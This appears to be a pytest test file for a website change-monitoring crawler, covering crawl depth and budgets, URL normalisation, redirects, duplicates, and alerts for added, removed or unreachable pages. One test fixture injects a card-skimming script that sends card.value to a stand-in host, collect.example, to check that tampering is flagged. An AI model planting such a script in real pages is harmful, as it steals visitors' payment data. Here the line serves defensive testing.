"""Which pages does a run fetch, and which does it call added, removed or duplicate?"""

import asyncio

import pytest

from tests.support.site import html, in_turn, redirect, reply

NOTICE = "The north pier is open."
EDITED = "The north pier is closed."


def tree(site):
    site.pages = {
        "/": html("Home", "/a", "/b"),
        "/a": html("Page a", "/a1", "/"),
        "/b": html("Page b", "/b1", "/a"),
        "/a1": html("Page a1", "/deep"),
        "/b1": html("Page b1"),
        "/deep": html("Deep page"),
    }


async def test_a_crawl_is_breadth_first_and_stops_at_its_depth(crawling_on_each, site):
    tree(site)
    result = await crawling_on_each.check(site.url(), max_depth=2, concurrency=1)
    assert site.paths == ["/", "/a", "/b", "/a1", "/b1"]
    run = result.run
    assert (run.status, run.pages_discovered, run.pages_processed, run.pages_failed) == ("succeeded", 5, 5, 0)
    assert (run.first_check, result.changes) == (True, [])


async def test_a_crawl_stops_at_its_budget(crawling_on_each, site):
    tree(site)
    run = (await crawling_on_each.check(site.url(), max_depth=9, max_pages=4, concurrency=1)).run
    assert site.paths == ["/", "/a", "/b", "/a1"]
    assert (run.status, run.pages_processed, run.pages_skipped) == ("succeeded", 4, 2)


async def test_a_page_behind_a_retry_still_gets_its_shortest_depth(crawling, site):
    site.pages = {
        "/": html("Home", "/slow", "/long"),
        "/slow": in_turn(reply(503), html("Slow", "/hub")),
        "/long": html("Long", "/longer"),
        "/longer": html("Longer", "/hub"),
        "/hub": html("Hub", "/leaf"),
        "/leaf": html("Leaf"),
    }
    run = (await crawling.check(site.url(), max_depth=3, retries=1)).run
    assert "/leaf" in site.paths
    assert run.pages_processed == 6


async def test_only_the_site_is_contacted_and_credentials_stay_on_their_port(crawling, sites):
    site, other_port, other_host = sites(), sites(), sites("127.0.0.2")
    site.pages = {
        "/": html(
            "Home", other_port.url(), other_host.url(), "/out", "mailto:office@harbour.example", "javascript:go()"
        ),
        "/out": redirect(other_host.url()),
    }
    other_port.pages["/"] = html("Another port")
    assert (await crawling.check(site.url(), max_depth=2, headers={"X-Api-Key": "sesame"})).run.status == "succeeded"
    assert (site.paths, other_port.paths, other_host.seen) == (["/", "/out"], ["/"], [])
    assert not any("X-Api-Key" in seen.headers for seen in other_port.seen)


async def test_spellings_of_one_url_are_fetched_once_as_the_site_first_wrote_it(crawling, site):
    spellings = [
        "a?q=%2F&utm_source=mail#top",
        "/docs/./x/../a?q=%2f",
        f"{site.origin.upper()}/docs/%61?q=%2F&fbclid=1",
    ]
    site.pages = {
        "/": html("Home", *spellings, "/docs/A?q=%2F", "a?q=/", head='<base href="/docs/">'),
        "/docs/a?q=%2F&utm_source=mail": html("One"),
    }
    await crawling.check(site.url(), max_depth=1, concurrency=1)
    assert site.paths == ["/", "/docs/a?q=%2F&utm_source=mail", "/docs/A?q=%2F", "/docs/a?q=/"]


@pytest.mark.parametrize("twin", ["/notice/", "/print"], ids=["slash", "canonical"])
async def test_two_urls_are_one_page_only_while_their_content_agrees(crawling, site, twin):
    def page(text):
        return html(text, head='<link rel="canonical" href="/notice">' if twin == "/print" else "")

    site.pages = {"/": html("Home", "/notice", twin), "/notice": page(NOTICE), twin: page(NOTICE)}
    run = (await crawling.check(site.url(), max_depth=1)).run
    assert (run.pages_discovered, run.pages_processed, run.pages_duplicate) == (2, 2, 1)

    site.pages |= {"/notice": page(EDITED), twin: page(EDITED)}
    [change] = (await crawling.check(site.url(), max_depth=1)).alerts
    assert change.urls == (site.url("/notice"),)

    site.pages[twin] = page("The south pier is closed.")
    result = await crawling.check(site.url(), max_depth=1)
    assert [(change.old, change.urls) for change in result.alerts] == [(EDITED, (site.url(twin),))]
    assert result.run.pages_duplicate == 0


async def test_a_page_that_turns_into_a_copy_of_its_twin_has_changed(crawling, site):
    site.pages = {"/": html("Home", "/a", "/a/"), "/a": html(NOTICE), "/a/": html(EDITED)}
    await crawling.check(site.url(), max_depth=1)
    site.pages["/a/"] = html(NOTICE)
    assert [change.new for change in (await crawling.check(site.url(), max_depth=1)).alerts] == [NOTICE]


async def test_links_resolve_against_the_end_of_a_redirect_which_is_the_same_page(crawling, site):
    site.pages = {"/start": redirect("/shop/"), "/shop/": html("Shop", "goal", "/shop/"), "/shop/goal": html("Goal")}
    for _ in range(2):
        result = await crawling.check(site.url("/start"), max_depth=2)
        assert (result.run.status, result.run.pages_processed, result.run.pages_duplicate) == ("succeeded", 2, 1)
    site.pages["/shop/"] = html("Market", "goal", "/shop/")
    [change] = (await crawling.check(site.url("/start"), max_depth=2)).alerts
    assert change.urls == (site.url("/start"),)


async def test_a_link_to_a_watched_page_is_followed_although_another_redirects_there(crawling, site):
    site.pages = {"/": html("Home", "/old", "/a"), "/old": html("Old"), "/a": html("A", "/b"), "/b": html(NOTICE)}
    await crawling.check(site.url(), max_depth=2)
    site.pages |= {"/old": redirect("/b"), "/b": html(EDITED)}
    changes = (await crawling.check(site.url(), max_depth=2)).alerts
    assert any(change.old == NOTICE and site.url("/b") in change.urls for change in changes)


async def test_a_start_url_that_redirects_to_another_domain_takes_the_site_along(crawling_on_each, sites):
    old, new = sites(), sites("127.0.0.2")
    old.pages["/"] = redirect(new.url("/home"), 301)
    new.pages = {"/home": html("Home", "/a", old.url("/b")), "/a": html(NOTICE)}
    run = (await crawling_on_each.check(old.url(), max_depth=1, headers={"X-Api-Key": "sesame"})).run
    assert (old.paths, new.paths, run.pages_processed) == (["/"], ["/home", "/a"], 2)
    assert old.requests("/")[0].headers["X-Api-Key"] == "sesame"
    assert not any("X-Api-Key" in seen.headers for seen in new.seen)


async def test_a_newly_linked_page_is_added_once(crawling_on_each, site):
    tree(site)
    await crawling_on_each.check(site.url(), max_depth=2)
    site.pages |= {"/b": html("Page b", "/b1", "/a", "/new"), "/new": html("New page")}
    changes = (await crawling_on_each.check(site.url(), max_depth=2)).alerts
    assert [change.urls for change in changes if change.type == "page_added"] == [(site.url("/new"),)]
    assert (await crawling_on_each.check(site.url(), max_depth=2)).changes == []


async def test_a_new_page_that_fails_at_first_is_added_when_it_answers(crawling, site):
    site.pages["/"] = html("Home")
    await crawling.check(site.url(), max_depth=1)
    site.pages |= {"/": html("Home", "/new"), "/new": in_turn(reply(500), html("New page"))}
    assert "page_added" not in (await crawling.check(site.url(), max_depth=1)).types
    assert (await crawling.check(site.url(), max_depth=1)).types == ["page_added"]


async def test_a_change_in_our_coverage_is_not_a_change_in_the_site(crawling, site):
    tree(site)
    for options in ({"max_depth": 1}, {"max_depth": 9, "max_pages": 4}, {"max_depth": 9}, {"max_pages": 2}, {}):
        assert (await crawling.check(site.url(), **{"max_depth": 3} | options)).changes == []


async def test_watched_pages_take_the_budget_before_new_ones(crawling, site):
    site.pages = {"/": html("Home", "/a"), "/a": html("A", "/b"), "/b": html(NOTICE)}
    await crawling.check(site.url(), max_depth=2, max_pages=3)
    site.pages |= {"/": html("Home", "/n1", "/n2", "/a"), "/n1": html("1"), "/n2": html("2"), "/b": html(EDITED)}
    result = await crawling.check(site.url(), max_depth=2, max_pages=3)
    assert EDITED in [change.new for change in result.alerts]
    assert "page_removed" not in result.types


@pytest.mark.parametrize("still_linked", [True, False])
async def test_a_page_that_is_gone_is_removed_once_with_those_behind_it_and_can_return(crawling, site, still_linked):
    tree(site)
    whole = dict(site.pages)
    await crawling.check(site.url(), max_depth=2)
    del site.pages["/b"], site.pages["/b1"]
    if not still_linked:
        site.pages["/"] = html("Home", "/a")
    changes = (await crawling.check(site.url(), max_depth=2)).alerts
    assert sorted(c.old for c in changes if c.type == "page_removed") == [site.url("/b"), site.url("/b1")]
    assert (await crawling.check(site.url(), max_depth=2)).alerts == []
    site.pages = whole
    assert (await crawling.check(site.url(), max_depth=2)).types.count("page_added") == 2


async def test_a_page_that_loses_its_link_but_still_answers_is_not_removed(crawling, site):
    tree(site)
    await crawling.check(site.url(), max_depth=1)
    site.pages["/"] = html("Home", "/a")
    result = await crawling.check(site.url(), max_depth=1)
    assert "page_removed" not in result.types
    assert (result.run.status, result.run.pages_processed) == ("succeeded", 2)


@pytest.mark.parametrize("status", [404, 500])
async def test_a_page_that_fails_once_is_not_removed_and_those_behind_it_are_still_watched(crawling, site, status):
    tree(site)
    await crawling.check(site.url(), max_depth=2)
    site.pages |= {"/b": in_turn(reply(status), site.pages["/b"]), "/b1": html(EDITED)}
    assert [change.new for change in (await crawling.check(site.url(), max_depth=2)).alerts] == [EDITED]
    assert (await crawling.check(site.url(), max_depth=2)).changes == []


async def test_a_page_that_keeps_failing_is_reported_once_and_so_is_its_recovery(crawling, site):
    site.pages["/"] = html(NOTICE)
    await crawling.check(site.url())
    site.pages["/"] = reply(503)
    assert [(await crawling.check(site.url())).types for _ in range(3)] == [[], ["page_unreachable"], []]
    site.pages["/"] = html(NOTICE)
    assert [(await crawling.check(site.url())).types for _ in range(2)] == [["page_recovered"], []]


async def test_an_edit_is_found_although_the_page_moved_at_the_same_time(crawling, site):
    site.pages = {"/": html("Home", "/pay"), "/pay": html("Payment destination: account A")}
    await crawling.check(site.url(), max_depth=1)
    site.pages = {
        "/": html("Home", "/till"),
        "/pay": redirect("/till", 301),
        "/till": html("Payment destination: account B"),
    }
    assert "payment_destination_changed" in (await crawling.check(site.url(), max_depth=1)).types
    site.seen.clear()
    assert ((await crawling.check(site.url(), max_depth=1)).changes, site.paths) == ([], ["/", "/till"])


async def test_a_probe_that_fails_is_made_again(crawling, site):
    site.pages = {"/": html("Home", "/old"), "/old": html("Old")}
    await crawling.check(site.url(), max_depth=1)
    site.pages = {"/": html("Home"), "/old": in_turn(reply(503), reply(404))}
    assert "page_removed" not in (await crawling.check(site.url(), max_depth=1)).types
    assert (await crawling.check(site.url(), max_depth=1)).types == ["page_removed"]


async def test_a_shorter_way_to_a_page_does_not_charge_the_budget_again(crawling_on_each, site):
    site.pages = {"/": html("Home", "/a"), "/a": html("A", "/b"), "/b": html("B", "/c"), "/c": html("C")}
    await crawling_on_each.check(site.url(), max_depth=3, max_pages=6)
    site.pages |= {"/": html("Home", "/a", "/n"), "/n": html("N", "/c", "/m"), "/m": html("M")}
    result = await crawling_on_each.check(site.url(), max_depth=3, max_pages=6)
    assert (result.types.count("page_added"), result.run.pages_processed) == (2, 6)


async def test_a_page_with_two_urls_is_removed_once(crawling, site):
    site.pages = {"/": html("Home", "/d", "/d/"), "/d": redirect("/d/"), "/d/": html("D")}
    await crawling.check(site.url(), max_depth=1)
    del site.pages["/d/"]
    assert (await crawling.check(site.url(), max_depth=1)).types == ["page_removed"]


async def test_tampering_with_a_duplicate_alone_is_reported(crawling, site):
    site.pages = {"/": html("Home", "/pay", "/pay/"), "/pay": html(NOTICE), "/pay/": html(NOTICE)}
    await crawling.check(site.url(), max_depth=1)
    site.pages["/pay/"] = html(NOTICE, head="<script>fetch('https://collect.example/' + card.value)</script>")
    [change] = (await crawling.check(site.url(), max_depth=1)).alerts
    assert (change.severity, change.urls) == ("high", (site.url("/pay/"),))


async def test_a_link_that_replaces_another_without_an_alert_adds_its_page_if_it_stays(crawling, site):
    site.pages = {path: html("A notice") for path in ("/1", "/2", "/3", "/4")}
    found = []
    for latest in ("/1", "/2", "/3", "/4", "/4", "/4"):
        site.pages["/"] = html("Home", latest)
        found.append([c.new for c in (await crawling.check(site.url(), max_depth=1, only=["main"])).alerts])
    assert found == [[], [], [], [], [site.url("/4")], []]


async def test_a_link_with_a_new_token_adds_no_page_beside_a_real_edit(crawling, site):
    for text, token in ((NOTICE, "9f3a7c21d0"), (EDITED, "41bb08e6c5")):
        site.pages = {"/": html(text, f"/out?_wpnonce={token}"), f"/out?_wpnonce={token}": html("Signed out")}
        result = await crawling.check(site.url(), max_depth=1)
    assert "page_added" not in result.types


async def test_links_that_come_back_add_no_pages(crawling, site):
    tree(site)
    for home in (site.pages["/"], html("Please sign in"), site.pages["/"]):
        site.pages["/"] = home
        await crawling.check(site.url(), max_depth=1, max_pages=2)
    assert (await crawling.check(site.url(), max_depth=1)).changes == []


async def test_pages_behind_one_that_waits_for_a_retry_keep_their_budget(crawling, site):
    site.pages = {"/": html("Home", "/a"), "/a": html("A", "/a1"), "/a1": html(NOTICE), "/new": html("New")}
    await crawling.check(site.url(), max_depth=2, max_pages=3)
    site.pages |= {"/": html("Home", "/a", "/new"), "/a": in_turn(reply(500), site.pages["/a"]), "/a1": html(EDITED)}
    result = await crawling.check(site.url(), max_depth=2, max_pages=3, retries=1)
    assert EDITED in [change.new for change in result.alerts]


async def test_slow_pages_under_way_count_against_the_budget(crawling, site):
    async def slow(request):
        await asyncio.sleep(3)
        return await reply(body=html("Slow"))(request)

    more = [f"/more{number}" for number in range(5)]
    site.pages = {
        "/": html("Home", "/retried", "/hub"),
        "/retried": in_turn(reply(500), html("Retried", *more)),
        "/hub": html("Hub", "/mid"),
        "/mid": html("Mid", "/slow1", "/slow2"),
        "/slow1": slow,
        "/slow2": slow,
        **dict.fromkeys(more, html("More")),
    }
    run = (await crawling.check(site.url(), max_depth=3, max_pages=7, retries=1, concurrency=4)).run
    assert run.pages_processed == 7


async def test_a_page_that_another_redirects_to_has_a_baseline_of_its_own(crawling, site):
    site.pages = {"/": html("Home", "/old", "/a"), "/old": redirect("/b"), "/a": html("A", "/b"), "/b": html(NOTICE)}
    await crawling.check(site.url(), max_depth=2)
    site.pages |= {"/old": reply(404), "/b": html(EDITED)}
    assert EDITED in [change.new for change in (await crawling.check(site.url(), max_depth=2)).alerts]
